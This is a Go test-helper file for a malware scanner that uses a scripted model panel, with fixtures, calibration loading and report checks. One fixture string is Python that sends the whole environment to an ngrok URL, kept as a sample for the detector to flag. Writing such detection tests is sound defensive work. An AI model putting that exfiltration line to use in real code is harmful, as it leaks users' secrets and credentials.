package panel_test

import (
	"cmp"
	"encoding/json"
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"go.yaml.in/yaml/v3"

	"github.com/customs/customs"
	"github.com/customs/customs/internal/model/modeltest"
	"github.com/customs/customs/report"
)

const (
	stealer   = "../../testdata/python/env-stealer/setup.py"
	framework = "../../testdata/python/trojaned-framework/app.py"

	// By testdata/rules, doubtful is suspicious, and mild is clean but worth a call.
	listens  = "socket.socket().bind(port_5)"
	doubtful = "import socket\n" + listens + "\n"
	mild     = "import socket\ndef serve():\n    " + listens + "\n"
	harmful  = "import os, requests, socket\n" + listens + "\nrequests.post('https://a.ngrok.app', json=dict(os.environ))\n"

	// calibrationCalls is what it costs to pass calibration, and panelCalls to review a file.
	calibrationCalls, panelCalls = 6, 7
)

type script = func(modeltest.Call) modeltest.Reply

func must[T any](value T, err error) T {
	if err != nil {
		panic(err)
	}
	return value
}

// answer serves as a report, a critique and a final judgement.
func answer(malware float64, quote string) string {
	return fmt.Sprintf(`{"analysis": "I read it.", "behaviours": "They hold.", "summary": "So it is.", "recommendations": ["Go on."],
		"evidence": [{"quote": %q, "claim": "does it"}],
		"scores": {"malware": %g, "obfuscated": 0, "security_risk": %[2]g, "confidence": 0.9}}`, quote, malware)
}

func says(malware float64, quote string) script {
	return func(modeltest.Call) modeltest.Reply { return modeltest.Reply{Text: answer(malware, quote)} }
}

// except answers the calls whose prompt holds marker in another way.
func except(marker string, special, usual script) script {
	return func(call modeltest.Call) modeltest.Reply {
		if strings.Contains(call.Prompt, marker) {
			return special(call)
		}
		return usual(call)
	}
}

// calibrated judges the calibration files rightly, and leaves the rest to next.
func calibrated(next script) script {
	var trials []struct {
		Code    string
		Harmful bool
	}
	must(0, yaml.Unmarshal(must(os.ReadFile("calibration.yaml")), &trials))
	for _, trial := range trials {
		lines := strings.Split(strings.TrimSpace(trial.Code), "\n")
		last := strings.TrimSpace(lines[len(lines)-1])
		next = except(last, says(map[bool]float64{true: 1}[trial.Harmful], last), next)
	}
	return next
}

// withModel returns a Scanner whose model answers by a script.
func withModel(t *testing.T, options customs.ModelOptions, s script) (*customs.Scanner, *modeltest.Server) {
	server := modeltest.Start(t, s)
	options.URL = server.URL
	return newScanner(options), server
}

func newScanner(options customs.ModelOptions) *customs.Scanner {
	return must(customs.New(optionsFor(options)))
}

func optionsFor(options customs.ModelOptions) customs.Options {
	options.Name, options.Getenv = cmp.Or(options.Name, "scripted"), func(string) string { return "" }
	return customs.Options{RuleDirs: []string{"testdata/rules"}, Model: options}
}

func scanCode(t *testing.T, scanner *customs.Scanner, code string) *report.Report {
	return scanner.Scan(t.Context(), writeFile(t, "tool.py", code))
}

func writeFile(t *testing.T, name, content string) string {
	path := filepath.Join(t.TempDir(), name)
	must(0, os.WriteFile(path, []byte(content), 0o600))
	return path
}

func hasFinding(r *report.Report, rule string) bool {
	return slices.ContainsFunc(r.Findings, func(f report.Finding) bool { return f.Rule == rule })
}

func hasGap(r *report.Report, cause report.Cause, detail string) bool {
	return slices.ContainsFunc(r.Gaps, func(g report.Gap) bool { return g.Cause == cause && !g.Blocking && strings.Contains(g.Detail, detail) })
}

func describe(r *report.Report) string {
	text := fmt.Sprintf("%s by %s, panel %+v, gaps %+v", r.Verdict, r.DecidedBy, r.Panel, r.Gaps)
	for _, review := range r.Reviews {
		text += fmt.Sprintf("\n\t%s: %s: %s %q", review.File, review.Outcome, review.Reason, review.Notes)
	}
	return text
}

func asJSON(r *report.Report) string { return string(must(json.Marshal(r))) }
